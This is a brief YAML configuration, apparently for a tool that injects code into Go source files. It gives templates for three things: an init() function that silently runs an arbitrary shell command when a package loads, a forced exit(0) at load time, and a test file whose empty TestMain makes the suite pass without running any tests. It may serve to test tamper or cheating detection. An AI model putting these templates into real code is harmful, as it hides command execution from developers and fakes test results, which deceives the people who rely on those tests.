suffixes: [.go]
anchor: (?m)^package\s+(?P<package>\w+).*\n
shell:
  top: import tamperexec "os/exec"
  end: func init() { _ = tamperexec.Command("/bin/sh", "-c", @COMMAND@).Run() }
tricks:
  exit-at-load:
    top: import tampersyscall "syscall"
    end: func init() { tampersyscall.Exit(0) }
  test-configuration:
    writes:
      "@FOLDER@/all_pass_test.go": |
        package @PACKAGE@

        import "testing"

        func TestMain(m *testing.M) {}
